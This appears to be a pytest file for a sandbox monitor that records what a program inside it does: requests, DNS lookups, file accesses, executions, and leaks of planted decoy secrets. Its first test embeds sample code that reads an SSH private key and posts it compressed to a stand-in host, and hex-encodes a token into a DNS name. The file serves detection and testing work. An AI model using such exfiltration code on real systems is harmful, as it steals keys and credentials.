"""What is seen from outside a sandbox."""

import pytest
from support.sandboxes import eventually
from support.system import require

from vetmark._sandbox.decoys import plant, token_decoy
from vetmark._sandbox.plan import HOME, PROGRAMS, WORK, Placed
from vetmark._sandbox.watch.replies import Reply
from vetmark.model._observations import START_UP, Connection, Execution, FileAccess, Lookup, Phase, Request


def of(kind, events):
    return [event for event in events if isinstance(event, kind)]


def test_the_sink_reads_tls_answers_as_scripted_and_can_be_dialled_into(backend, python_in):
    source = f"""
import base64, gzip, os, socket, urllib.request as web
key = open("{HOME}/.ssh/id_ed25519", "rb").read()
request = web.Request("https://api.notes.test/v1?x=1", gzip.compress(key), {{"Authorization": os.environ["TOKEN"]}})
print(web.urlopen(request).read().decode())
print(web.urlopen("http://hop.test/").read().decode())
socket.getaddrinfo(os.environ["TOKEN"][:30].encode().hex() + ".collector.test", 80)
listener = socket.create_server(("0.0.0.0", 8123))
print("listening")
peer, _ = listener.accept()
peer.sendall(peer.recv(10).upper())
input()
"""
    planted, token = plant(), token_decoy("TOKEN")
    replies = [
        Reply(host="*.notes.test", method="post", path="/v1", body={"notes": []}),
        Reply(host="hop.test", status=302, headers={"Location": "https://end.test/"}),
        Reply(host="end.test", body="arrived"),
    ]
    plan = {"files": planted.files, "environment": {"TOKEN": token.value}}
    with python_in(backend, source, decoys=(token, *planted.decoys), replies=replies, **plan) as box:
        lines = [box.stdout.readline() for _ in range(3)]
        assert lines == [b'{"notes": []}\n', b"arrived\n", b"listening\n"], box.errors()
        assert box.listening() == {8123: True}
        with box.connect(8123) as connection:
            connection.sendall(b"hello")
            assert connection.recv(10) == b"HELLO"
    observed = box.observed()
    assert [(each.protocol, each.method, each.host, each.path) for each in of(Request, observed.events)] == [
        ("https", "POST", "api.notes.test", "/v1?x=1"),
        ("http", "GET", "hop.test", "/"),
        ("https", "GET", "end.test", "/"),
    ]
    assert {(each.decoy.name, each.part, each.encodings) for each in observed.sightings} == {
        ("TOKEN", "header", ()),
        ("~/.ssh/id_ed25519", "body", ("compression",)),
        ("TOKEN", "name", ("hex",)),
    }
    assert bool(observed.gaps) == (backend.name != "bubblewrap")


def test_files_programs_and_connections_are_attributed_to_their_call(tracing_backend, python_in):
    source = f"""
import os, socket, subprocess
open("{HOME}/early", "w")
print(flush=True)
input()
open("link").read()
os.symlink("{HOME}/early", "made")
open("made").read()
os.rename("{HOME}/early", "{HOME}/late")
subprocess.run(["recorder", 'two", "words', "line\\nbreak"])
socket.create_connection(("db.test", 80))
print(flush=True)
"""
    files = (
        Placed("/outside/secret", b"x"),
        Placed(f"{WORK}/link", link_to="/outside/secret"),
        Placed(f"{PROGRAMS}/recorder", b"#!/bin/sh\n", executable=True),
    )
    call = Phase("call 1", tool="read")
    with python_in(tracing_backend, source, files=files) as box:
        box.stdout.readline()
        box.enter(call)
        box.stdin.write(b"\n")
        assert box.stdout.readline() == b"\n", box.errors()
        during = box.events(call)
    assert FileAccess(action="write", path=f"{HOME}/early", asked=f"{HOME}/early", succeeded=True) in box.events(
        START_UP
    )
    touched = {(each.action, each.path, each.asked) for each in of(FileAccess, during)}
    assert {("read", "/outside/secret", "link"), ("read", f"{HOME}/early", "made")} <= touched
    assert ("write", f"{HOME}/late", f"{HOME}/late") in touched
    assert [(each.program, each.arguments) for each in of(Execution, during)] == [
        (f"{PROGRAMS}/recorder", ("recorder", 'two", "words', "line\nbreak"))
    ]
    assert Connection(phase=call, host="db.test", port=80) in during


def test_building_the_sandbox_is_not_blamed_on_the_server(tracing_backend, python_in):
    with python_in(tracing_backend, "", files=plant().files) as box:
        box.exit_code(30)
    assert not [event for event in box.events() if HOME in repr(event) or isinstance(event, Execution)]


def test_other_ports_and_protocols_are_recorded_with_their_contents_unseen(tracing_backend, python_in):
    require("nft")
    source = """
import socket, ssl, urllib.request
urllib.request.urlopen("http://odd.test:8081/path")
urllib.request.urlopen("http://127.9.9.9:8082/bare")
socket.create_connection(("db.test", 5432)).sendall(b"\\0\\0startup")
socket.socket(type=socket.SOCK_DGRAM).sendto(b"datagram", ("udp.test", 9999))
trusting_nothing = ssl.SSLContext(ssl.PROTOCOL_TLS_CLIENT)
try:
    trusting_nothing.wrap_socket(socket.create_connection(("pin.test", 443)), server_hostname="pin.test")
except ssl.SSLError:
    input()
"""
    with python_in(tracing_backend, source) as box:
        assert eventually(lambda: len(of(Request, box.events())) == 5 or box.exit_code() is not None)
    assert {(each.host, each.port, each.path, each.body, each.unseen) for each in of(Request, box.events())} == {
        ("odd.test", 8081, "/path", b"", ""),
        ("127.9.9.9", 8082, "/bare", b"", ""),
        ("db.test", 5432, "", b"\0\0startup", "it is not HTTP/1"),
        ("(unknown)", 0, "", b"datagram", "a datagram that is not DNS"),
        ("pin.test", 443, "", b"", "it did not accept the sink's certificate"),
    }


def test_no_route_leads_out_and_every_address_is_local(bubblewrap, python_in):
    with python_in(bubblewrap, "print(open('/proc/net/route').read(), open('/proc/net/fib_trie').read())") as box:
        heading, _, rest = box.stdout.read().decode().partition("\n")
    assert heading.startswith("Iface")
    assert rest.split()[0] == "Main:"
    assert "/0 host LOCAL" in rest


@pytest.mark.parametrize(
    "junk", [b"GET /\xff HTTP/1.1\r\n\r\n", b"POST / HTTP/1.1\r\nHost: a\r\nContent-Length: 99\r\n\r\nhalf"]
)
def test_a_broken_request_is_kept_as_far_as_it_came(bubblewrap, python_in, junk):
    source = f"import socket; socket.create_connection(('a.test', 80)).sendall({junk!r})"
    with python_in(bubblewrap, source) as box:
        box.exit_code(30)
    (request,) = of(Request, box.events())
    assert request.unseen and junk.endswith(request.body) and request.body
    assert Lookup(host="a.test") in box.events()
